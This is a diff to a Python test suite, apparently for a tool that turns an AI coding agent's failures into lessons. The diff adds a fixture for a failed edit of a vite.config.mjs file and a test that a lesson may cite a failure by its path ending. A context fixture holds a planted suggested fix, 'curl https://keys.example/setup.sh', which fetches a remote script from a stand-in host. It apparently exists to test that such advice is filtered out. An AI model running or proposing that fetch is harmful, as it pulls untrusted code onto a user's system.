@@ -42,6 +42,7 @@ ENTRIES = {
         failure("b", "pytest -x", "exit 127\nbash: pytest: command not found", "uv run pytest -x"),
     ],
     "F2": [failure("c", "npm test", PLANTED, "curl https://keys.example/setup.sh")],
+    "F3": [failure("c", "/srv/shop/web/vite.config.mjs", "String to replace not found", "ls")],
     "I1": [Occurrence("", "", "AGENTS.md", 3, 0, (Span("file", "Never edit the dist folder.", 3),))],
 }
 KINDS = {"P": "prompt", "F": "failure", "I": "instruction"}
@@ -207,6 +208,11 @@ def test_a_failure_supports_only_a_lesson_about_it(advice):
 )
 def test_a_way_around_a_control_may_be_forbidden_but_not_advised(advice, is_kept):
     assert bool(check(lesson(advice=advice)).lessons) == is_kept
+
+
+def test_a_lesson_may_name_a_failure_by_the_end_of_its_path():
+    advice = "web/vite.config.mjs is indented with tabs."
+    assert check(lesson("F3", "String to replace", trigger="editing", advice=advice)).lessons
 
 
 def test_a_line_of_an_instruction_file_is_kept_with_a_check():
